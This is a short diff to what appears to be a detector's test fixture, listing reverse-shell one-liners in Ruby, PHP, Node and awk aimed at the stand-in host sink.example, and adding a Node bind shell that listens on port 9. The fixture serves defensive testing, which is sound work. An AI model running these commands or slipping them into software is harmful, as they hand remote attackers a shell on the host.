@@ -113,6 +113,7 @@ group("reverse_shell", {
     ruby -rsocket -e 'exec "sh", in: TCPSocket.new("sink.example", 9)'
     php -r '$s=fsockopen("sink.example",9);exec("sh <&3 >&3");'
     node -e 'require("net").connect(9,"sink.example").pipe(require("child_process").spawn("sh").stdin)'
+    node -e 'require("net").createServer(c => c.pipe(require("child_process").spawn("sh").stdin)).listen(9)'
     awk 'BEGIN{s="/inet/tcp/0/sink.example/9";while((s|&getline c)>0){while((c|&getline)>0)print|&s}}'
   `,
   passes: lines`
